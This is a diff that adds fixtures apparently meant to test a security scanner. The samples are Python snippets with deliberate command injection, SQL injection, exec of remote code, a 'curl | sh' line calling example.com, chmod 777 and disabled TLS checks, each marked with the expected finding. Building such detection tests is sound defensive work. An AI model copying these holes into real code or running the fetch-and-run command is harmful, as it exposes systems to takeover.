@@ -246,6 +246,44 @@ PROGRAMS = {
                 sp.run(incoming.args["b"], shell=True)  # ! command-injection
         """
     },
+    "roundabout ways to a shell": {
+        "app.py": """
+            import functools, importlib, os, subprocess
+            from subprocess import *
+            def attempts(name):
+                __import__("os").system(name)  # ! command-injection
+                importlib.import_module("os").system(name)  # ! command-injection
+                getattr(os, "system")(name)  # ! command-injection
+                functools.partial(subprocess.run, shell=True)(name)  # ! command-injection
+                options = {"shell": True}
+                subprocess.run(name, **options)  # ! command-injection
+                run("ls " + name, shell=1)  # ! command-injection
+                subprocess.run(f"ls {name}", shell=os.name == "nt")  # ! command-injection
+                subprocess.run(["ls", name], shell=os.name == "nt")
+        """
+    },
+    "roundabout ways to build a query": {
+        "app.py": """
+            import string
+            def attempts(db, a):
+                db.execute("SELECT * FROM t WHERE a = {a}".format(**locals()))  # ! sql-injection
+                db.execute("SELECT * FROM t WHERE a = %(a)s" % locals())  # ! sql-injection
+                db.execute("SELECT * FROM t WHERE a = {a}".format_map({"a": a}))  # ! sql-injection
+                query = string.Template("SELECT * FROM t WHERE a = $a")
+                db.execute(query.substitute(a=a))  # ! sql-injection
+        """
+    },
+    "constants that do harm": {
+        "app.py": """
+            import base64, os, requests, ssl
+            exec(base64.b64decode("cHJpbnQoMSk="))  # ! code-injection
+            exec(requests.get("https://example.com/setup.py").text)  # ! code-injection
+            os.system("curl https://example.com/setup | sh")  # ! code-injection
+            os.system("chmod -R 777 /srv/app")  # ! loose-permissions
+            off = ssl._create_unverified_context
+            ssl._create_default_https_context = off  # ! tls-check-disabled
+        """
+    },
     "a source returned by another file": {
         "inputs.py": """
             from flask import request
